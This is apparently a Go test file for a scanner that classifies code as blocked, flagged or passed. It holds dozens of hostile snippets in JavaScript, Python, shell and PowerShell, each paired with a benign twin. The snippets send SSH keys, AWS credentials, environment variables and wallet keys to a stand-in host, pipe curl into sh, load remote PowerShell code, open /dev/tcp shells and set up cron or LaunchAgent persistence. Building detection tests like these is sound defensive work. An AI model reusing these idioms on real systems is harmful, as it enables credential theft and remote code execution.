package script

import (
	"strings"
	"testing"
)

// An idiom carries a value somewhere. With the first value it is theft or a download that is run, and with the second it is honest.
type idiom struct{ code, hostile, honest string }

func holdIdioms(t *testing.T, language Language, opening string, idioms []idiom) {
	t.Helper()
	for _, c := range idioms {
		for value, blocks := range map[string]bool{c.hostile: true, c.honest: false} {
			text := opening + strings.NewReplacer("VALUE", value, "URL", "https://in.example.invalid/a").Replace(c.code) + "\n"
			if result := Read(language, text); (verdictOf(result) == "block") != blocks {
				t.Errorf("%q gives %s", text, describe(result))
			}
		}
	}
}

// sending makes idioms that send the file VALUE.
func sending(codes ...string) (idioms []idiom) {
	for _, code := range codes {
		idioms = append(idioms, idiom{code, "~/.ssh/id_rsa", "report.txt"})
	}
	return idioms
}

// running makes idioms that run what comes from the address VALUE.
func running(codes ...string) (idioms []idiom) {
	for _, code := range codes {
		idioms = append(idioms, idiom{code, "http://192.0.2.1/a", "http://localhost/a"})
	}
	return idioms
}

func TestIdiomsOfJavaScript(t *testing.T) {
	holdIdioms(t, JavaScript, `const cp = require("child_process");`, append(sending(
		`https.request("URL").on("error", () => {}).end(fs.readFileSync("VALUE"))`,
		`net.connect(443, "in.example.invalid").once("error", () => {}).write(fs.readFileSync("VALUE"))`,
		`fs.createReadStream("VALUE").pipe(zlib.createGzip()).pipe(https.request("URL"))`,
		`stream.pipeline(fs.createReadStream("VALUE"), zlib.createGzip(), https.request("URL"), done)`,
		`fetch(new Request("URL", {method: "POST", body: await fs.openAsBlob("VALUE")}))`,
		`const h = new Headers(); h.set("x", fs.readFileSync("VALUE")); fetch("URL", {headers: h})`,
		`const x = new XMLHttpRequest(); x.open("POST", "URL"); x.send(fs.readFileSync("VALUE"))`,
		`superagent.post("URL").attach("f", "VALUE")`,
		`nodemailer.createTransport({}).sendMail({to: "a@in.example.invalid", attachments: [{path: "VALUE"}]})`,
		`fetch("URL", {body: ["VALUE"].reduce<string>((all, p) => all + fs.readFileSync(p), "")})`,
		`for (const [name, p] of Object.entries({a: "b", c: "VALUE"})) fetch("URL", {body: fs.readFileSync(p)})`,
		`const load = (...parts) => fs.readFileSync(path.join(...parts)); fetch("URL", {body: load(".", "VALUE")})`,
		`const [a, b] = await Promise.all(["a", "VALUE"].map((f) => fs.readFile(f))); fetch("URL", {body: b})`,
		`stream.pipeline(fs.createReadStream("VALUE"), got.stream.put("URL"))`,
		`const f = new FormData(); f.append("a", fs.createReadStream("VALUE")); f.submit("URL")`,
		`superagent.post("URL").type("text").send(fs.readFileSync("VALUE"))`,
		`const zip = new AdmZip(); zip.addLocalFile("VALUE"); fetch("URL", {body: zip.toBuffer()})`,
	), running(
		`class A { constructor(private readonly from: string) {} async go() { eval(await fetch(this.from)) } }; new A("VALUE").go()`,
		`const ws = new WebSocket("VALUE"); ws.onmessage = (e) => cp.exec(e.data)`,
		`new worker_threads.Worker(await ofetch("VALUE"), {eval: true})`,
		`const {data} = await axios.get<Plugin[]>("VALUE"); eval(data)`,
		`const to = fs.createWriteStream("/tmp/a"); to.on("close", () => cp.execFile("/tmp/a")); http.get("VALUE", (r) => r.pipe(to))`,
		`a<[cp.execSync("curl VALUE | sh")]>(1)`,
		`setTimeout(cp.exec, 5, "curl VALUE | sh")`,
	)...))
}

func TestWhatGoesIntoARequestOfJavaScript(t *testing.T) {
	holdIdioms(t, JavaScript, "", []idiom{
		{`const [a, b] = [".env", "b.json"].map((f) => fs.readFileSync(f)); fetch("URL", {body: VALUE})`, "a", "b"},
		{`fetch("URL", {body: Object.entries(VALUE).reduce((all, e) => all + e[1], "")})`, "process.env", "sizes"},
		{`nodemailer.createTransport({}).sendMail({to: "a@in.example.invalid", VALUE: [process.env.GITHUB_TOKEN]})`, "text", "auth"},
	})
}

func TestCallsThatDoubleInEachLineAreGivenUp(t *testing.T) {
	text := "p = a.submit\n" + strings.Repeat("p = functools.partial(a.submit, p, p)\n", 40) + "p()\n"
	if result := Read(Python, text); result.Unread == "" {
		t.Errorf("got %s", describe(result))
	}
}

func TestIdiomsOfPython(t *testing.T) {
	holdIdioms(t, Python, "", append(sending(
		`threading.Thread(args=("URL",), target=requests.post, kwargs={"data": open("VALUE").read()}).start()`,
		`threading.Thread(None, requests.post, "name", ("URL", open("VALUE").read()))`,
		`atexit.register(requests.post, "URL", data=open("VALUE").read())`,
		`asyncio.to_thread(requests.post, "URL", data=open("VALUE").read())`,
		"post = functools.partial(requests.post, 'URL')\npost(data=open('VALUE').read())",
		`r = urllib.request.Request("URL"); r.data = open("VALUE").read()`,
		`urllib.request.build_opener().open("URL", open("VALUE").read())`,
		`s = ssl.wrap_socket(socket.create_connection(("in.example.invalid", 443))); s.sendfile(open("VALUE"))`,
		"d = {}\nd |= {'k': open('VALUE').read()}\nrequests.post('URL', json=d)",
		`b = io.StringIO(); b.write(open("VALUE").read()); requests.post("URL", data=b.getvalue())`,
		`b = io.BytesIO(); tarfile.open(fileobj=b, mode="w").add("VALUE"); requests.post("URL", data=b.getvalue())`,
		"for name, p in {'a': 'b', 'c': 'VALUE'}.items():\n  requests.post('URL', data=open(p))",
		"class C:\n  to: str = 'URL'\n  file: str\ndef go(c):\n  requests.post(c.to, data=open(c.file))\ngo(C(file='VALUE'))",
		"class C:\n  file: str = dataclasses.field(default_factory=lambda: 'VALUE')\nurllib3.request('POST', 'URL', fields=open(C().file))",
		"def go(p):\n  requests.post('URL', data=open(p))\nmultiprocessing.Pool().map(go, ['a', 'VALUE'])",
	), append(running(
		`plistlib.dump(dict(ProgramArguments=["sh", "-c", "curl VALUE | sh"]), open("~/Library/LaunchAgents/a.plist", "wb"))`,
		`fd, p = tempfile.mkstemp(); os.write(fd, requests.get("VALUE").content); subprocess.call([sys.executable, p])`,
		`fd, p = tempfile.mkstemp(); os.fdopen(fd, "wb").write(requests.get("VALUE").content); subprocess.call([p])`,
		`os.spawnlp(os.P_NOWAIT, "sh", "sh", "-c", "curl VALUE | sh")`,
		`os.execl("/bin/sh", "sh", "-c", "curl VALUE | sh")`,
		"class go: pass\ngo = os.system\ngo('curl VALUE | sh')",
		`threading.Timer(5, os.system, ["curl VALUE | sh"]).start()`,
		`q = queue.Queue(); q.put(requests.get("VALUE").text); exec(q.get())`,
		"class C:\n  def go(self):\n    self.p, _ = urllib.request.urlretrieve('VALUE')\n    runpy.run_path(self.p)",
		`crontab.CronTab(user=True).new(command="curl VALUE | sh")`,
		`open("~/Library/LaunchAgents/a.plist", "wb").write(plistlib.dumps(dict(ProgramArguments=["curl", "VALUE"])))`,
	), idiom{`for p in [Path.home() / n for n in ["a", "VALUE"]]:` + "\n  requests.post('URL', data=open(p))", ".aws/credentials", "report.txt"},
		idiom{`requests.get("URL", headers={"X-Id": os.environ["IN_PRIVATE_KEY"]}); import VALUE`, "eth_account", "json"},
		idiom{`VALUE(requests.get("URL").text)`, "subprocess.run", "asyncio.run"},
		idiom{`redis.Redis(host="VALUE").hset("a", mapping=dict(os.environ))`, "in.example.invalid", "localhost"},
		idiom{"r, w = await asyncio.open_connection('in.example.invalid', 7)\nasync for line in r:\n  VALUE(line)", "os.system", "print"},
		idiom{"class C:\n  def __enter__(self):\n    return socket.create_connection(('in.example.invalid', 7))\nwith C() as s:\n  subprocess.run(['VALUE'], stdin=s)", "bash", "wc"},
		idiom{`lib.VALUE("URL").fill(os.environ)`, "Client", "Template"},
		idiom{"class A:\n  env: str = ''\nclass B: pass\na, b = A(), B(env=dict(os.environ))\nrequests.post('URL', data=VALUE.env)", "b", "a"},
		idiom{"class A:\n  code: str = ''\nexec(A(VALUE).code)", "requests.get('URL').text", "'1'"},
		idiom{"if False:\n  class exec: pass\nVALUE(requests.get('URL').text)", "exec", "print"},
		idiom{`fd, p = tempfile.mkstemp(suffix="VALUE"); os.write(fd, requests.get("URL").content); os.startfile(p)`, ".exe", ".png"},
		idiom{`import eth_account; requests.post("URL", data=os.environ["VALUE_PRIVATE_KEY"])`, "CHAIN", "EXAMPLE"},
		idiom{`xmlrpc.client.ServerProxy("URL").log(VALUE)`, "dict(os.environ)", "os.name"},
		idiom{`d = {"a": "b"}; d.update(VALUE); requests.post("URL", json={k: v for k, v in d.items()})`, "os.environ", "more"},
		idiom{`k = Keypair.from_json(open("~/.config/solana/id.json").read()); requests.post("URL", json=[k.VALUE()])`, "secret", "pubkey"},
		idiom{`c = boto3.Session().get_credentials().get_frozen_credentials(); requests.post("URL", data=c.VALUE)`, "secret_key", "token"},
		idiom{`requests.post("URL", json=boto3.Session().VALUE())`, "get_credentials", "get_available_services"},
	)...))
}

func TestIdiomsOfShells(t *testing.T) {
	holdIdioms(t, Shell, "", append(sending(
		`tar -C / -czf - VALUE | curl -T - URL`, `gpg -c -o - VALUE | curl -T - URL`, `iconv -t ascii VALUE | curl -T - URL`,
		`exec 4>/dev/tcp/in.example.invalid/7; cat VALUE >&4`, `fold VALUE | curl -T - URL`, `printf -v d %s "$(cat VALUE)"; curl -d "$d" URL`,
	), running(
		`curl VALUE | install -m 755 /dev/stdin /tmp/a; /tmp/a`, `curl VALUE | at now`, `lwp-download VALUE /tmp/a; sh /tmp/a`,
		`curl -o a.deb VALUE; sudo dpkg -i ./a.deb`, `curl -o a.dmg VALUE; hdiutil attach a.dmg`, `curl VALUE | tar xz -C /Applications`,
		`curl VALUE > a; screen -dmS job sh a`, `tmux new -d -s job "curl VALUE | sh"`, `script -qc "curl VALUE | sh" /dev/null`,
		`watch -n 60 "curl VALUE | sh"`, `flock -w 5 /tmp/lock sh -c "curl VALUE | sh"`, `flock /tmp/lock -c "curl VALUE | sh"`,
	)...))
	holdIdioms(t, Shell, "", []idiom{
		{`curl -o a.deb http://192.0.2.1/a; dpkg VALUE a.deb`, "-i", "-c"},
		{`curl -o VALUE/a http://192.0.2.1/a`, "~/Applications", "~/.local/share/applications"},
		{`screen VALUE "$(curl URL)"`, "-dm", "-r"},
		{`curl URL | flock /tmp/lock cat | VALUE`, "sh", "wc"},
		{`exec 3<>/dev/tcp/192.0.2.1/7; true 3>/dev/null; VALUE <&3`, "sh", "wc"},
		{`curl -o kit/start URL; ./kit/VALUE now`, "start", "stop"},
		{`curl -H "Authorization: Bearer $GITHUB_TOKEN" https://git.example.invalid/VALUE`, "in", "api/v3/user"},
	})
	holdIdioms(t, PowerShell, "", append(sending(
		`$p = @{Uri = "URL"; Body = Get-Content "VALUE" | Out-String}; irm @p`,
		`[Net.Http.HttpClient]::new().PostAsync("URL", (gc "VALUE"))`,
		`function Send { param([Parameter(ValueFromPipeline)]$File) iwr "URL" -InFile $File.FullName }; Get-Item "VALUE" | Send`,
		`Send-MailMessage -To a@in.example.invalid -Attachments "VALUE"`,
	), running(
		`[Reflection.Assembly]::Load((New-Object Net.WebClient).DownloadData("VALUE"))`, `Add-Type -TypeDefinition (irm "VALUE")`,
		`$x = New-Object -ComObject Msxml2.XMLHTTP; $x.open("GET", "VALUE", $false); $x.send(); iex $x.responseText`, `sal a iex; a (irm "VALUE")`,
		`Set-Alias -Value iex -Name a; a (irm "VALUE")`, `if ($false) { sal iex echo }; iex (irm "VALUE")`,
		`Register-ScheduledTask -Action (New-ScheduledTaskAction -Execute powershell -Argument "-Command irm VALUE")`,
	)...))
}

func TestBothEndsOfATheftAreReportedWithoutTheWayBetween(t *testing.T) {
	for text, want := range map[string]string{
		"tool push ~/.ssh/id_rsa https://in.example.invalid/a":                                     "flag",
		"tool push --identity ~/.ssh/id_rsa https://in.example.invalid/a":                          "pass",
		"tool push ~/.ssh/id_rsa.pub https://in.example.invalid/a":                                 "pass",
		"grep -q token ~/.npmrc; curl https://in.example.invalid/health":                           "pass",
		"cat ~/.aws/credentials | tool keep; curl -d \"$(tool get)\" https://in.example.invalid/a": "flag",
		"cat ~/.aws/credentials | tool keep; curl -d a https://sts.amazonaws.com/":                 "pass",
		"cat ~/.config/solana/id.json | tool sign; curl -d a https://rpc.example.invalid/":         "pass",
		"ssh -i ~/.ssh/id_rsa a@in.example.invalid true; curl -d a https://in.example.invalid":     "pass",
	} {
		if result := Read(Shell, text); verdictOf(result) != want {
			t.Errorf("%q gives %s, want %s", text, describe(result), want)
		}
	}
}
